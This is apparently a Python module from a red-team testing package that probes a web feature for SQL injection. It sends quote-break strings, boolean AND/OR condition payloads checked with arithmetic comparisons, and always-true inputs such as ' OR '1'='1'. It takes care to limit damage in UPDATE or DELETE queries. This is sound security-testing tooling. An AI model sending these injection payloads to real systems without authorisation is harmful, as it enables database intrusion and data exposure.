"""Payloads for a database query. None comments out the rest of it, or adds a statement."""

import re

from eval_ai_redteam.attacks.base import AttackFailed
from eval_ai_redteam.discovery._payloads.sender import PayloadSender
from eval_ai_redteam.policy._proofs.reading import ReadExchange, words_of
from eval_ai_redteam.policy._proofs.sql import (
    VARIED_ANSWERS,
    SQLExecuted,
    answers_like,
    follows_the_truth,
)
from eval_ai_redteam.types import CaseStatus

_CONDITION = "<condition>"


async def sql(sender: PayloadSender, is_likely: bool) -> None:
    feature, nonce = sender.feature, sender.nonce()
    example = feature.example or "1"
    # An id keeps its form, by which a router may know the request.
    start = f"{example}-" if feature.takes in ("id", "number") else ""
    await sender.give(f"{start}{nonce}'")
    if sender.suspects(SQLExecuted):
        for count in (2, 3, 4, 5):
            await sender.give(start + nonce + "'" * count)
    # In an UPDATE or a DELETE, OR would reach every row. AND can only reach fewer.
    forms = [f"{example}'AND{_CONDITION}AND'a'LIKE'a"]
    if example.isdigit():
        forms.insert(0, f"{example}/**/AND{_CONDITION}")
    absent = re.sub(r"\d", "9", example) if start else nonce
    if feature.effect == "reads":
        forms.insert(0, f"{absent}'OR{_CONDITION}OR'a'='b")
        if is_likely:
            forms.append(f'{absent}"OR{_CONDITION}OR"1"="2')
    for form in forms if is_likely else forms[:1]:
        await _compare(sender, form)
    if is_likely and feature.effect == "reads":
        await _always_true(sender, f"{nonce}' OR '1'='1")
        if example.isdigit():
            await _always_true(sender, f"{absent} OR 1=1")


async def _compare(sender: PayloadSender, form: str) -> None:
    """Goes on only while the answers follow the conditions."""
    rest = [True, False] * (VARIED_ANSWERS - 1)
    sender.rng.shuffle(rest)
    for count, is_true in enumerate([True, False, *rest]):
        if count >= 4 and not sender.left:
            why = "Its answers followed our conditions, but the case ended before that was proved"
            raise AttackFailed(CaseStatus.BUDGET_EXHAUSTED, why)
        a, b = sender.numbers(2, 4)
        product = a * b + (0 if is_true else sender.rng.randint(1, 999))
        read = await sender.give(form.replace(_CONDITION, f"({a}*{b})IN({product})"))
        sent = [(i, ReadExchange(each, sender.profile)) for i, each in enumerate(sender.record)]
        if count and not follows_the_truth(answers_like(read, sent)):
            return


async def _always_true(sender: PayloadSender, payload: str) -> None:
    control = " ".join(re.sub(r"['=]", " ", payload).split())
    rows, none = await sender.give(payload), await sender.give(control)
    if len(words_of(rows.result.text) - words_of(f"{none.result.text} {rows.ours}")) >= 5:
        for value in (sender.feature.example, control, payload):
            await sender.give(value)
